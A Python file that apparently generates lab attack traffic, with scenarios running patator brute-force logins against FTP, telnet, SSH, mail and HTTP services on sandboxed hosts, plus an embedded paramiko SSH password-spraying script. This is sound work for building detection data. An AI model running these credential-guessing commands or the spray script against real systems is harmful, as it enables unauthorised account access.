"""Password guessing with patator and paramiko, against the lab's own accounts."""

from lab.catalogue import scenario
from lab.sandbox import USERS, write
from lab.scenarios.staging import stage
from lab.scenarios.toolbox.common import listing, require
from lab.scene import Scene
from lab.servers.logins import login_service
from lab.servers.web import web

SECONDS = 45
MIN_TRIES = 10
# For each service: patator's module, and what a refusal looks like in its report.
MODULES = {
    "ftp": ("ftp_login", r"INFO - 530 "),
    "telnet": ("telnet_login", r"Login incorrect"),
    "ssh": ("ssh_login", r"Authentication failed"),
    "smtp": ("smtp_login", r"INFO - 535 "),
    "imap": ("imap_login", r"Authentication failed"),
    "pop3": ("pop_login", r"INFO - -ERR"),
}
SPRAY = """
import sys, time, paramiko
address, port, pause, *logins = sys.argv[1:]
for login in logins:
    user, password = login.split(":")
    with paramiko.SSHClient() as client:
        client.set_missing_host_key_policy(paramiko.AutoAddPolicy())
        try:
            client.connect(
                address, int(port), user, password, look_for_keys=False, allow_agent=False
            )
        except paramiko.AuthenticationException:
            print("refused", flush=True)
    time.sleep(float(pause))
"""


def patator(scene: Scene, module: str, threads: int, tries: int) -> str:
    """A command that tries wrong passwords as FILE0, and is interrupted if it takes too long."""
    words = listing("words", (scene.dice.word(5, 12) for _ in range(tries)))
    pause = scene.dice.choice([0, 0, 0.5, 1])
    options = f"0={words} -t {threads} --rate-limit {pause}"
    return f"timeout -k 3 {SECONDS} patator {module} {options}"


@scenario(holdout=5)
def patator_logins(scene: Scene) -> None:
    dice = scene.dice
    scene.v6 = False
    protocol = scene.cycle(["ftp", "telnet", "ssh", "smtp", dice.choice(["imap", "pop3"])])
    attacker, victim = scene.client(), scene.server()
    port, user = login_service(scene, victim, protocol), dice.choice(["root", "admin", *USERS])
    module, refusal = MODULES[protocol]
    if protocol == "telnet":
        login = rf"'inputs={user}\nFILE0' 'prompt_re=login:|Password:'"
    else:
        login = f"user={user} password=FILE0"
    threads = dice.choice([4, 10, 10])
    command = patator(scene, module, threads, threads * dice.randint(5, 14))
    stage(scene, "r2l", attacker, victim, SECONDS)
    report = attacker.run(f"{command} host={victim.address} port={port} {login}", ok=(0, 124))
    require(report, refusal, MIN_TRIES)


@scenario(holdout=2)
def patator_http(scene: Scene) -> None:
    """HTTP Basic, and a login form."""
    dice = scene.dice
    scene.v6 = False
    attacker, victim = scene.client(), scene.server()
    web(scene, victim, port := scene.port(80))
    # Without `resolve`, this patator sends nothing.
    url = f"resolve=www.lab.test:{victim.address} url=http://www.lab.test:{port}"
    user = dice.choice(["admin", *USERS])
    request, scene.evidence = scene.cycle(
        [
            (f"{url}/private/ user_pass={user}:FILE0 auth_type=basic", b"401 Unauthorized"),
            (f"{url}/app/login method=POST body=user={user}&password=FILE0", b"Wrong name"),
        ]
    )
    threads = dice.choice([2, 4, 10, 10])
    command = patator(scene, "http_fuzz", threads, threads * dice.size(15, 80))
    stage(scene, "r2l", attacker, victim, 30)
    report = attacker.run(f"{command} {request} persistent={dice.choice([0, 1, 1])}", ok=(0, 124))
    require(report, r"INFO - (200|401|403) ", MIN_TRIES)


@scenario(holdout=1)
def paramiko_spray(scene: Scene) -> None:
    """A script that tries a few passwords on many accounts, one connection after another."""
    dice = scene.dice
    scene.round_trip = min(scene.round_trip, 0.15)
    attacker, victim = scene.client(), scene.server()
    port = login_service(scene, victim, "ssh")
    users = ["root", "admin", "ubuntu", "pi", "git", "test", *USERS]
    passwords = [dice.word(6, 10) for _ in range(dice.randint(2, 5))]
    logins = " ".join(f"{user}:{password}" for password in passwords for user in users)
    script = f"{write('spray.py', SPRAY)} {victim.address} {port} {dice.scale(0.05, 1):.2f}"
    stage(scene, "r2l", attacker, victim, SECONDS)
    report = attacker.run(f"timeout {SECONDS} /usr/bin/python3 {script} {logins}", ok=(0, 124))
    require(report, "^refused", MIN_TRIES)
